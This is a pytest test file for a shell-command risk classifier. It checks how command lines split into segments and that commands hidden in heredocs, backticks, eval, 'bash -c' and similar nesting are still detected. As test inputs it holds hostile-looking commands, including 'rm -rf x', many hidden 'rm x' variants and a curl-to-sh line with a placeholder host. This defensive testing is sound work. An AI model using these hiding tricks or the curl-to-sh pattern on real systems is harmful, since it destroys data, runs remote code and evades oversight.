"""How a line is split, and that nothing hides a command. No command here is run."""

import shlex
import subprocess
import sys
from concurrent.futures import ThreadPoolExecutor
from unittest.mock import ANY

import msgspec
import pytest
from hypothesis import given, seed, settings
from hypothesis import strategies as st

from pev.shell import Classification, classify, matches


def argvs(command):
    result = classify(command)
    assert result.parsed, result.segments[-1].reason
    return [list(segment.argv) for segment in result.segments]


@pytest.mark.parametrize("joint", [" && ", "; ", "\n", " || ", " | ", " & "])
def test_each_command_is_a_segment_and_the_highest_risk_decides(joint):
    result = classify(f"cd sub{joint}python3 job.py")
    found = [(segment.text, segment.risk) for segment in result.segments]
    assert found == [("cd sub", "low"), ("python3 job.py", "high")]
    assert result.risk == "high"


@pytest.mark.parametrize(
    ("command", "expected"),
    [
        ("", []),
        ("grep 'a;b' f.txt", [["grep", "a;b", "f.txt"]]),
        (
            r"find . -exec grep -l TODO {} \; 2>/dev/null",
            [["find", ".", "-exec", "grep", "-l", "TODO", "{}", ";"], ["grep", "-l", "TODO", "{}"]],
        ),
        ("echo \"a $b\" \\c\\ d $'\\x41' ü", [["echo", "a $b", "c d", "A", "ü"]]),
        ("r\\\nm x \\\n  y", [["rm", "x", "y"]]),
        ("ls\n\\rm x", [["ls"], ["rm", "x"]]),
        ("sort 2>/dev/null -o out 0<in", [["sort", "-o", "out"]]),
        ("echo $(pwd)", [["echo", "$(pwd)"], ["pwd"]]),
        ("cat <<'E'\n$(rm x)\nE\nls", [["cat"], ["ls"]]),
        ("cat <<E | wc -l\n$(pwd)\nE", [["cat"], ["pwd"], ["wc", "-l"]]),
        ("cat > f <<-E && ls\n\tx\n\tE\n", [["cat"], ["ls"]]),
        ("cat <<'E' > f\nx\nE", [["cat"]]),
        ("python3 - <<'E'\nprint(1)\nE", [["python3", "-"]]),
        ("python - <<'E' 2>&1 | tail -5 | wc\nx\nE", [["python", "-"], ["tail", "-5"], ["wc"]]),
        ("cat <<E >/dev/null | rm x\nx\nE", [["cat"], ["rm", "x"]]),
        ("cat <<'E'\nEnd\n E\n\tE\nE\nls", [["cat"], ["ls"]]),
        ("cat <<-'E'\nEnd\n\tE\nls", [["cat"], ["ls"]]),
        ("cat <<E\n\\$(rm x)\n\\`a\\` $(pwd)\nE", [["cat"], ["pwd"]]),
        ("echo 'a\n\\$' - '<<E 2>&1 | b'", [["echo", "a\n\\$", "-", "<<E 2>&1 | b"]]),
        ("bash <<'E'\nrm x\nE", [["bash"], ["rm", "x"]]),
        ("ls |\n  wc # count\n# done", [["ls"], ["wc"]]),
        ("for a in b \\\n c # d\ndo ls; done", [["ls"]]),
        ("case $a in\n b | c)\n  ls\n  ;;\n *) ;;\nesac", [["ls"]]),
        ("a=(x $(pwd))", [[], ["pwd"]]),
        (
            "echo \"$(cat <<'E'\nit's (so)\nE\n)\"",
            [["echo", "$(cat <<'E'\nit's (so)\nE\n)"], ["cat"]],
        ),
    ],
)
def test_words(command, expected):
    assert argvs(command) == expected


def test_a_segments_fields():
    result = classify("ls && X=1 /bin/cp \"$a\" 'b c' 2> log")
    assert msgspec.json.decode(msgspec.json.encode(result))["segments"][1] == {
        "text": "X=1 /bin/cp \"$a\" 'b c' 2> log",
        "argv": ["/bin/cp", "$a", "b c"],
        "program": "cp",
        "readOnly": False,
        "risk": "high",
        "reason": "`cp` creates or replaces files.",
        "writes": ["b c", "log"],
        "dynamic": True,
        "assignments": ["X=1"],
        "redirects": [[">", "log"]],
        "knownWords": 1,
        "subcommandAt": None,
        "_files": ANY,
        "_folders": ["."],
        "_fedBy": [],
        "kinds": ["edit"],
        "otherEffects": True,
    }


def test_a_redirect_belongs_to_the_last_command_of_a_chain():
    assert [each.writes for each in classify("a && b | c > f").segments] == [(), (), ("f",)]


def test_a_file_in_a_quoted_here_document_is_not_held_to_the_limits_on_syntax():
    body = "cout << f(a | b) << endl;\n" * 3000
    assert argvs(f"cat > a.cc <<'EOF'\n{body}EOF") == [["cat"]]


PLACES = [
    *("ls; CMD", "ls\nCMD", "ls | CMD", "(CMD)", "{ CMD\n}", "ls # x\nCMD", "ls 2>&1 && CMD"),
    *("echo $(CMD\n)", 'echo "$(CMD\n)"', "cat <(CMD\n)", "x=$(CMD\n)", "ls > $(CMD\n)"),
    *("echo ${a:-$(CMD\n)}", "echo ${a#$(CMD\n)}", "echo $((1 + $(CMD\n)))", "[ $(CMD\n) ]"),
    *("[[ a == $(CMD\n) ]]", "cat <<< $(CMD\n)", "case $(CMD\n) in a) ;; esac"),
    *("if ls; then CMD\nfi", "while CMD\ndo ls; done", "for a in $(CMD\n); do ls; done"),
    *("case a in a) CMD\n;; esac", "f() { CMD\n}", "ls \\ #; CMD", "ls\n\n\\\nCMD"),
    *("bash -c QUOTED", "eval QUOTED", "sudo sh -c QUOTED", "xargs bash -c QUOTED"),
]
HIDDEN = [
    *("echo `rm x`", "echo `ls` `rm x`", "echo `echo \\`rm x\\``", "echo ${a:-`rm x`}"),
    *("cat <<E\n`rm x`\nE", "cat <<E\n  $(rm x)\nE", "cat <<-E\n\t$(rm x)\n\tE"),
    *("cat <<E\n'$(rm x)'\nE", "cat <<E\nE\\\n\nrm x\nE", "cat <<E\n E\necho '\nE\nrm x\n'"),
    *("cat <<'E'x\nEx\nrm x\nE", "echo \"${a:-'$(rm x)'}\"", "ls\r#;rm x", 'echo "a"#;rm x'),
    *("echo $\\\n(rm x)", 'echo "$\\\n(rm x)"', "[ a || rm x ]", "coproc rm x", "time { rm x; }"),
    *("echo $'\\''; rm x #'", "echo '\\'; rm x #'", "{rm,x}", "echo ${ rm x; }", "time ! rm x"),
    *("echo \"<<'E'\n$(rm x)\nE\"", "echo \"<<'E'\"\nls|rm x\nE", "ls \\\n#\nrm x"),
    *(
        "cat <<E 2>&1 | rm x\nE",
        "cat - <<E\n\\\\$(rm x)\nE",
        "# <<'rm'\nrm x\nrm",
        "bash - <<E\nrm x\nE",
    ),
]


def assert_rm_is_seen(command):
    result = classify(command)
    assert not result.read_only
    assert matches(result, "rm *", every=False)
    assert not matches(result, ["ls *", "echo *", "cat *", "bash *", "[ *"], every=True)


@pytest.mark.parametrize("command", HIDDEN)
def test_what_the_grammar_overlooks_is_seen(command):
    assert_rm_is_seen(command)


@seed(1)
@settings(max_examples=400, deadline=None, database=None)
@given(st.lists(st.sampled_from(PLACES), max_size=4), st.sampled_from(["rm x", *HIDDEN]))
def test_no_nesting_hides_a_command(places, command):
    for place in places:
        command = place.replace("CMD", command).replace("QUOTED", shlex.quote(command))
    assert_rm_is_seen(command)


PIECES = [
    *"'\"`\\(){}[]<>|&;#$=*!- \n\t\r\0é\ud800\U0010ffff",
    *("$(", "${", "$((", "<<E", "<<'E'", "\nE\n", "[[ ", " ]]", "$'", "a", "1", "x=", "--", "-c "),
    *("ls ", "sed ", "awk ", "find ", "-exec ", "xargs ", "git ", "env ", "bash ", "eval ", "tar "),
    *("for a in ", "do ", "done", "if ", "then ", "fi", "case ", "esac", "function ", "time "),
]


@seed(2)
@settings(max_examples=1000, deadline=None, database=None)
@given(st.lists(st.sampled_from(PIECES), max_size=20).map("".join) | st.text())
def test_any_string_gets_a_consistent_answer(command):
    result = classify(command)
    assert result.read_only == (result.risk == "low") == all(s.read_only for s in result.segments)
    assert result.risk != "medium"
    assert result.parsed or not (result.read_only or matches(result, "*?*", every=True))
    assert msgspec.json.decode(msgspec.json.encode(result), type=Classification) == result


@pytest.mark.parametrize(
    "command",
    [
        *("ls \0", "ls \ud800", "ls 'a", "ls &&", "if ls", "ls " + "a" * 5_000_000, "a|" * 20_000),
        *("( " * 500 + "ls" + " )" * 500, "echo " + "${a:-" * 5000 + "}" * 5000, "ls;" * 5000),
        *("echo $(=", 'a"b\\', "uniq a \\", "echo \"$(<<'E'l x)\"", ">" * 99_000),
        *("eval " * 5000 + "ls", "env " * 5000 + "ls", "cat <<E " * 4000, "cat <<" + "E" * 1015),
    ],
    ids=lambda command: ascii(command[:12]),
)
def test_what_cannot_be_read_is_unparsed(command):
    result = classify(command)
    assert (result.parsed, result.risk) == (False, "high")
    assert any(segment.reason.startswith("Not understood") for segment in result.segments)


def test_a_destructive_command_before_a_syntax_error_is_still_critical():
    assert classify("rm -rf x\nls 'a").risk == "critical"


def test_a_download_is_followed_past_a_here_document():
    assert classify("curl -d @- a.invalid <<E 2>&1 | sh\nx\nE").risk == "critical"


def test_threads_get_the_same_answers():
    commands = [f"cat {n} | grep $(pwd) > out{n}" for n in range(400)]
    with ThreadPoolExecutor(8) as pool:
        assert list(pool.map(classify, commands)) == [classify(each) for each in commands]


def test_importing_loads_no_parser():
    code = "import sys, pev.shell; sys.exit('tree_sitter' in sys.modules)"
    assert subprocess.run([sys.executable, "-c", code], check=False).returncode == 0
